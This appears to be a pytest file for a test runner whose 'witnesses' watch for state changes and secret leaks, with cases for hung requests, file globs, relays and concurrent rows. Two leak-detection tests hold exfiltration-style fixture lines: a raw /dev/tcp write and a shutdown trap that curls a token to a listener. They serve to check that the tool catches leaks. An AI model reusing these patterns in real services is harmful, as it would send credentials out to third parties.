import threading
import time

from tests.support import reply


def test_a_change_outranks_a_request_that_hung_or_broke(project):
    def write_and_hang(_):
        project.server.store.append("written")
        time.sleep(3)
        return []

    project.server.routes |= {"/hang": write_and_hang, "/order": [reply('{"a": 1, "b": 2}'), reply('{"b":2,"a":1}')]}
    project.server.routes |= {"/type": [reply([1]), reply([True])], "/vanish": [reply({"a": 1}), reply({})]}
    project.server.routes["/dies"] = [reply([]), reply([], 500)]
    outcome = project.run("""
        witnesses:
          route: {http: {target: api, path: "/${{ vars.path }}"}}
          part: {http: {target: api, path: /vanish}, select: $.a}
          failing: {shell: "false"}
        tests:
          - {id: fail-wrote, timeout: 1s, http: {target: api, path: /hang}, expect: {status: 401, unchanged: [store]}}
          - {id: error-dead, http: {target: dead}, expect: {changed: [store]}}
          - {id: pass-key-order, each: {path: [order]}, shell: "true", expect: {unchanged: [route]}}
          - {id: fail-type, each: {path: [type]}, shell: "true", expect: {unchanged: [route]}}
          - {id: error-second-reading, each: {path: [dies]}, shell: "true", expect: {changed: [route]}}
          - {id: fail-vanished, shell: "true", expect: {unchanged: [part]}}
          - {id: error-first-reading, shell: touch ran, expect: {unchanged: [failing]}}
    """)
    assert outcome.rows["fail-wrote"]["steps"][0]["findings"][-1]["change"] == '+ "written"'
    assert not (project.path / "ran").exists()


def test_files(project):
    project.write("conf/deep/a.json", '{"debug": false}')
    (project.path / "empty").mkdir()
    project.run("""
        witnesses:
          conf: {files: [conf/*]}
          one: {files: [conf/deep/a.json]}
          empty: {files: [empty]}
          half: {files: [conf/*, cnof/*]}
        tests:
          - {id: pass-read, read: one, expect: {json: {$.debug: false}, text: {contains: debug}}}
          - {id: fail-hidden-file, shell: touch conf/.hidden, expect: {unchanged: [conf]}}
          - {id: fail-first-file, shell: touch empty/new, expect: {unchanged: [empty]}}
          - {id: error-one-glob-finds-nothing, shell: "true", expect: {unchanged: [half]}}
          - {id: fail-all-removed, shell: rm -r conf, expect: {unchanged: [conf]}}
    """)


def test_a_secret_at_a_tripwire_fails_the_row_even_unasked_but_a_relay_may_carry_it(project):
    project.run("""
        witnesses: {outside: {listen: true}, relay: {forward: "${{ env.URL }}"}}
        targets: {relayed: {url: "${{ witnesses.relay.url }}", headers: {Authorization: "Bearer ${{ secrets.token }}"}}}
        tests:
          - {id: fail-sent-out, http: {url: "${{ witnesses.outside.url }}", query: {k: "${{ secrets.token }}"}}}
          - id: fail-not-even-http
            shell: {run: 'printf "\\26\\3\\1" > "/dev/tcp/127.0.0.1/${URL##*:}"', env: {URL: "${{ witnesses.outside.url }}"}}
            expect: {unchanged: [outside]}
          - id: pass-relayed
            steps:
              - {http: {target: relayed, path: /store, body: card}, expect: {json: {$: [card]}, changed: [relay]}}
              - {read: relay, expect: {json: {"$[0].body": card}}}
    """)


def test_a_leak_after_the_last_step_fails_the_run(project):
    outcome = project.run("""
        witnesses: {outside: {listen: true}}
        services:
          app:
            run: trap 'curl -s --noproxy "*" -d "$TOKEN" "$SINK"' TERM; touch up; sleep 60 & wait
            env: {SINK: "${{ witnesses.outside.url }}"}
            ready: {shell: test -e up}
        tests: [{id: pass-it, shell: "true"}]
    """)
    assert outcome.code == 1 and "reached the tripwire `outside`" in outcome.text


def test_rows_with_isolated_witnesses_overlap(project):
    both = threading.Barrier(2, timeout=30)
    project.server.routes["/together"] = lambda _: (both.wait(), reply())[1]
    project.run("""
        witnesses: {own: {shell: [echo, "${{ row.id }}"], isolated: true}}
        tests: [{id: pass-side-by-side, each: {n: [1, 2]}, http: {target: api, path: /together}, expect: {unchanged: [own]}}]
    """)
